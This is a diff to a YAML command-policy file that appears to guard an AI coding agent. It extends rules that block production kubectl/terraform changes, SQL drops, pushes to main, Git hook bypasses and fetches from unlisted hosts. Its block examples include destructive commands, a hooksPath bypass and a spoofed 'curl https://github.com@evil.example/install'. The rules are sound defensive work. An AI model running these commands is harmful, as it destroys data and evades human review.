@@ -7,15 +7,16 @@ commitments:
     owner: platform@example.com
     when: {kube.context: prod-*}
     match:
-      run: (kubectl|helm) *
+      run: (kubectl|oc|helm|helmfile|flux) *
     # What is not listed counts as a change, so a new verb or a plugin is stopped too.
     unless:
       run:
-        - kubectl (get|describe|logs|top|events|explain|diff|wait|version|cluster-info|api-*|config|kustomize)
-        - kubectl (auth (can-i|whoami)|rollout (status|history)|completion|help|ctx|ns)
+        - (kubectl|oc) (get|describe|logs|top|events|explain|diff|wait|version|cluster-info|api-*|config|kustomize)
+        - (kubectl|oc) (auth (can-i|whoami)|rollout (status|history)|port-forward|completion|help|ctx|ns)
+        - (helmfile|flux) (get|logs|check|diff|list|status|template|lint|version)
         - helm (list|status|get|history|show|search|template|lint|diff|version|env|help)
         - helm (repo|dependency|pull|package|create)
-        - (kubectl|helm) (--dry-run !--dry-run=(none|false)|--help|-h)
+        - (kubectl|oc|helm) (--dry-run !--dry-run=(none|false)|--help|-h)
     examples:
       block:
         - kubectl --context prod-eu delete pod web-0
@@ -37,15 +38,16 @@ commitments:
       - env.AZURE_SUBSCRIPTION_ID: *production
       - env.TF_WORKSPACE: *production
     match:
-      run: (aws|gcloud|gsutil|az|terraform|tofu|terragrunt) *
+      run: (aws|gcloud|gsutil|bq|az|terraform|tofu|terragrunt|pulumi|cdk|sam|serverless|eksctl) *
     unless:
       run:
-        - aws (* (describe-*|list-*|get-*|head-*|filter-*|ls|tail|wait|help)|configure list|sso login)
+        - aws (* (describe-*|list-*|get-*|head-*|filter-*|lookup-*|ls|tail|wait|help)|configure list|sso login)
         - aws (dynamodb (scan|query|batch-get-item)|s3 (cp|sync) s3://* !s3://*)
         - (gcloud|az) ... (list|describe|show|read|ls|version) !(create|delete|update|set|deploy|rm)
-        - (gcloud config|az account|gsutil (ls|cat|stat|du))
+        - (gcloud config|az account|gsutil (ls|cat|stat|du)|bq (ls|show|head)|aws logs start-query)
+        - (pulumi preview|cdk (diff|synth|list|ls)|sam (build|validate|logs)|serverless (info|logs)|eksctl get)
         - (terraform|tofu|terragrunt (run|run-all|)) (plan|show|output|validate|fmt|version|providers|graph)
-        - (terraform|tofu|terragrunt (run|run-all|)) (init !(-migrate-state|-force-copy)|(state|workspace) (list|show))
+        - (terraform|tofu|terragrunt (run|run-all|)) (init !(-migrate-state|-force-copy)|(state|workspace) (list|show|select))
     examples:
       block:
         - AWS_PROFILE=prod terraform apply
@@ -61,7 +63,7 @@ commitments:
     hint: Push a branch and open a pull request.
     when: {git.pushTarget: main}
     match:
-      run: git push
+      run: git push !--dry-run
     examples:
       block:
         - git push origin HEAD:main
@@ -78,13 +80,14 @@ commitments:
     hint: Write a migration, which a person reviews and runs.
     owner: data@example.com
     match:
+      run: [dropdb, mysqladmin drop]
       all:
         - content:
             - ^([^']|'[^']*')*\b(drop|truncate)\b\s*[^\s(]  # outside a string
             - (^|[;\n]|\bexecute\s+')\s*(drop|truncate|alter\b[^;']*\bdrop)\b\s*[^\s(]  # a statement, even in one
             - \b(drop|truncate)\s+(table|schema|database)\b
         # A client or a database tool: the evidence keys of one matcher are alternatives.
-        - run: (psql|mysql)
+        - run: (psql|pgcli|mysql|mycli)
           all: {tools: 'mcp__{postgres,mysql}__*'}
     examples:
       block:
@@ -152,7 +155,10 @@ commitments:
     statement: Never skip Git hooks.
     hint: Fix what the hook reports.
     match:
-      run: git (commit|push|merge|rebase|am|pull) --no-verify
+      run:
+        - git (commit|push|merge|rebase|am|pull) (--no-verify|-c core.hooksPath=*)
+        - git config (|set) core.hooksPath *
+        - git config (--unset|unset) core.hooksPath !--get
       # Git takes a setting's name in any letter case, and so does a regex.
       all:
         - run: [git (commit|push|merge|rebase|am|pull) (-c|--config-env) *=*, git config ... *.* *]
@@ -162,13 +168,16 @@ commitments:
         - git commit -nm wip
         - git push --no-verify
         - git -c core.hooksPath=/dev/null commit -m wip
-      allow: [git commit -m "Explain --no-verify", git push -n, git log -n 3]
+      ask: git config "$KEY" "$VALUE"
+      allow: [git commit -m "Explain --no-verify", git push -n, git log -n 3, git config user.name "$NAME"]
 
   - id: no-hooks-off-by-variable
     statement: Never switch Git hooks off through the environment.
     hint: Fix what the hook reports.
     when:
       - env.HUSKY: 0
+      - env.LEFTHOOK: [0, false]
+      - env.SKIP: '?*'
       - env.GIT_CONFIG_KEY_0: &hooks-path '*.[hH][oO][oO][kK][sS][pP][aA][tT][hH]*'
       - env.GIT_CONFIG_KEY_1: *hooks-path
       - env.GIT_CONFIG_KEY_2: *hooks-path
@@ -192,7 +201,7 @@ commitments:
       hosts:
         - '{,*.}{example.com,github.com,githubusercontent.com}'
         - '{registry.npmjs.org,pypi.org,files.pythonhosted.org,crates.io,*.crates.io,golang.org,*.golang.org}'
-        - '{localhost,127.0.0.1,::1}'
+        - '{localhost,127.0.0.1,0.0.0.0,::1}'
     examples:
       block:
         - curl https://github.com@evil.example/install
@@ -241,6 +250,7 @@ commitments:
         - {command: python3 -m http.server, facts: &ci {env.CI: true}}
         - {command: sudo make install, facts: *ci}
         - {command: CI=false gcc a.c, facts: *ci}
+        - {command: ./ls, facts: *ci}
         - {command: timeout 60 nc -l 8080, facts: *ci}
       allow:
         - {command: cd web && timeout 600 npm test > test.log; echo done, facts: *ci}
